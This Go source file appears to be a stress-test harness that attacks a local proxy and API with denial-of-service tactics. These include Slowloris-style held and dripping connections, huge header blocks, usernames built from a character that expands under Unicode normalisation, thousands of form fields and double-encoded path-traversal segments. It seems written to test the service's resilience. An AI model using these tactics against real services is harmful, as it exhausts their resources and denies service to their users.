package main

import (
	"bufio"
	"context"
	"fmt"
	"io"
	"net"
	"net/http"
	"strconv"
	"strings"
	"sync"
	"sync/atomic"
	"time"
)

// A tactic is what some of the attackers' connections do, each until it is closed.
type tactic struct {
	connections int
	alsoAPI     bool // every fifth goes there
	use         func(net.Conn)
}

// redialPause bounds the rate of new connections. They also start over that time.
const redialPause = 3 * time.Second

func tactics() []tactic {
	const start = "GET / HTTP/1.1\r\nHost: app\r\n"
	var shortLines, fields strings.Builder
	for i := int64(0); shortLines.Len() < 63_000; i++ {
		shortLines.WriteString(strconv.FormatInt(i, 36) + ":\n")
	}
	for i := range int64(9_000) {
		fields.WriteString("&" + strconv.FormatInt(i, 36) + "_=1")
	}
	const costlyLetter = "\ufdfa" // it becomes 18 when a name is normalized
	login := func(target, form string) string {
		return fmt.Sprintf("POST %s HTTP/1.1\r\nHost: app\r\nContent-Type: application/x-www-form-urlencoded\r\nContent-Length: %d\r\n\r\n%s", target, len(form), form)
	}
	longName := login("/login", "password=a&user="+strings.Repeat(costlyLetter, 21_000))
	return []tactic{
		{8000, true, hold("")},
		{1000, true, drip(start + "Slow: ")},
		{750, true, hold(start + shortLines.String())},
		{400, false, hold(longName[:len(longName)-1])},
		{200, false, repeat(longName)},
		{200, false, repeat(login("/login", "password=a&user="+strings.Repeat(costlyLetter, 300)))},
		{200, false, repeat(login("/login", "password=a&user=a"+fields.String()))},
		{200, false, repeat(login("/"+strings.Repeat("%252e%252e/a;/", 4_400)+"login", "password=a&user=a"))},
	}
}

// hold sends some text, and then nothing.
func hold(text string) func(net.Conn) {
	data := []byte(text)
	return func(c net.Conn) {
		for _, err := c.Write(data); err == nil; {
			_, err = c.Read(make([]byte, 64))
		}
	}
}

// drip sends some text, and then a byte each second.
func drip(text string) func(net.Conn) {
	return func(c net.Conn) {
		for _, err := io.WriteString(c, text); err == nil; _, err = io.WriteString(c, "a") {
			time.Sleep(time.Second)
		}
	}
}

// repeat sends a request again as soon as it is answered.
func repeat(request string) func(net.Conn) {
	data := []byte(request)
	return func(c net.Conn) {
		answers := bufio.NewReader(c)
		for _, err := c.Write(data); err == nil; _, err = c.Write(data) {
			resp, err := http.ReadResponse(answers, nil)
			if err != nil {
				return
			}
			resp.Body.Close() // which reads it to its end
		}
	}
}

// attack spreads every tactic's connections over some addresses, and counts those made.
func (s *siege) attack(ctx context.Context, addresses int, made *atomic.Int64) {
	var all sync.WaitGroup
	for _, t := range tactics() {
		for i := range t.connections {
			dialer := net.Dialer{LocalAddr: &net.TCPAddr{IP: net.IPv4(127, 3, byte(i%addresses), 1)}}
			target := s.proxy
			if t.alsoAPI && i*5 < t.connections {
				target = s.api
			}
			all.Go(func() {
				for pause := redialPause * time.Duration(i) / time.Duration(t.connections); sleep(ctx, pause); pause = redialPause {
					if c, err := dialer.DialContext(ctx, "tcp", target); err == nil {
						made.Add(1)
						t.run(ctx, c.(*net.TCPConn))
					}
				}
			})
		}
	}
	all.Wait()
}

func (t tactic) run(ctx context.Context, c *net.TCPConn) {
	_ = c.SetLinger(0) // so that no port is left waiting; it may be closed already
	defer c.Close()
	defer context.AfterFunc(ctx, func() { c.Close() })()
	t.use(c)
}

// sleep reports false if ctx ends first.
func sleep(ctx context.Context, d time.Duration) bool {
	select {
	case <-time.After(d):
		return true
	case <-ctx.Done():
		return false
	}
}
